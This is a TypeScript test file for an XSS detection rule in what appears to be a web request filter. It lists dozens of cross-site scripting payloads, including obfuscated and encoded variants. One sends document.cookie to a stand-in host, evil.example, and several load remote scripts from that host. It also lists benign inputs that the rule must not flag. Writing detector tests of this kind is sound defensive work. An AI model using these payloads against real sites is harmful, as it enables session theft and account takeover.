import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import {
  cases,
  fieldAt,
  generatedPasswords,
  HONEST_VALUES,
  mutationsOf,
  severityBy,
} from '../../../../../test/support/rules.ts';
import { xss } from './xss.ts';

const severityOf = severityBy(xss);

const BREAK_OUTS = cases`
  "><script>alert(1)</script>
  '><img src=x onerror=alert(1)>
  </title><svg/onload=confirm(1)>
  --><script src=//evil.example/a.js></script>
  " autofocus onfocus="alert(1)
  x'onmouseover='prompt(1)
  ';alert(1)//
  "-alert(document.domain)-"
`;

const PROBES = cases`
  <script>alert(1)</script>
  <ScRiPt >fetch('//evil.example/'+document.cookie)</sCrIpT>
  <details open ontoggle = alert´1´>
  <x:script>alert(1)</x:script>
  <iframe src="javascript:alert(1)">
  javascript:alert(1)
  %3Cscript%3Ealert(1)%3C/script%3E
  \u003csvg onload=alert(1)\u003e
  ＜script＞alert(1)＜/script＞
  +ADw-script+AD4-alert(1)+ADw-/script+AD4-
  ¼script¾alert(1)¼/script¾
`;

const SUSPECT = [
  ...cases`
    <script>
    <script src=//evil.example/a.js>
    <body onload!#$=run()>
    <a href="&#106;ava&Tab;script&colon;run()">x</a>
    <a href="data:text/html;base64,PHNjcmlwdD4=">x</a>
    <object data=//evil.example/a.swf>
    <a xsi:noNamespaceSchemaLocation="//evil.example/a.xsd"/>
    <base href=//evil.example>
    <meta http-equiv=refresh content="0;url=//evil.example">
    <iframe srcdoc="&lt;b&gt;">
    <svg><animate attributeName=href values="a;javascript:run()"/></svg>
    <noscript><p title="</noscript><img src=x onerror=run()>">
    <!--<img src="--><img src=x onerror=run()//">
    <div style="width:ex/**/pre\73sion(run())">
    <style>@import'//evil.example/a.css';</style>
    body{-moz-binding:url(//evil.example/a.xml)}
    x onfocus=location=name
    [click](javascript:run())
    data:image/svg+xml;base64,PHN2ZyBvbmxvYWQ9YSgpPg==
    &lt;script&gt;alert(1)&lt;/script&gt;
    window['al'+'ert'](1)
    top[/al/.source+/ert/.source]
    (![]+[])[+!+[]]
    eval(atob('YQ=='))
    [1].map(alert)
    (self)['eval']
    a;onload=eval(name)
    "onwheel=
    java&#x09;script:
    node.innerHTML=name
    {{constructor.constructor('a')()}}
    alert(1)
    document.cookie
    What a nice post my friend <img src=x onerror=steal()>
  `,
  'java\nscript:run()',
  `<a href="javascript:${' '.repeat(100)}run()">`,
  '[].at.call``',
];

describe('xss', () => {
  it.each(BREAK_OUTS)('is certain about %j, in a body too', (text) => {
    expect([severityOf(text), severityOf(text, 'body:name')]).toEqual(['hard', 'hard']);
  });

  it.each(PROBES)('is certain about %j, except in a body of plain text', (text) => {
    expect([severityOf(text), severityOf(text, 'body:name'), severityOf(text, 'body')]).toEqual([
      'hard',
      'hard',
      'soft',
    ]);
  });

  it.each([...BREAK_OUTS, ...PROBES])('is not certain about %j where people type, or in a sentence', (text) => {
    expect(severityOf(text, 'query:q')).toBe('soft');
    expect(severityOf(`Our logs show this one ${text}`)).not.toBe('hard');
    expect(severityOf(`${text} is what our logs show`)).not.toBe('hard');
  });

  it.each(SUSPECT)('only suspects %j', (text) => {
    expect(severityOf(text)).toBe('soft');
  });

  it.each(HONEST_VALUES)('leaves %j alone', (text) => {
    expect(severityOf(text)).toBe('none');
  });

  it.each([
    'document.cookie',
    'vue <script setup>',
    'alert("Saved")',
    'Why does this do nothing? `<button onclick="save()">`',
    'Add this to your page:\n```html\n<script src="/app.js"></script>\n```',
  ])('lets programmers type %j', (text) => {
    expect(severityOf(text, 'query:q')).toBe('none');
  });

  it.each(['const onClose = () => hide()', 'list.map(function(name) {', "await import('./a.js')"])(
    'leaves the line of code %j alone in any field',
    (text) => {
      expect(severityOf(text)).toBe('none');
    },
  );

  it('is not fooled by backticks around a payload', () => {
    expect(severityOf('Have a look at this `<img src=x onerror=alert(1)>`', 'body:comment')).toBe('soft');
  });

  it('is never certain about a generated password', () => {
    fc.assert(
      fc.property(generatedPasswords, (text) => severityOf(text, 'body:password') !== 'hard'),
      { numRuns: 5000 },
    );
  });

  it('finds nothing in a text without a hint', () => {
    const isHinted = (text: string) => severityOf(text) !== 'none' || !xss.judge(fieldAt('query:id', text), 'GET');
    fc.assert(fc.property(mutationsOf([...BREAK_OUTS, ...PROBES, ...SUSPECT]), isHinted), { numRuns: 10_000 });
  });
});
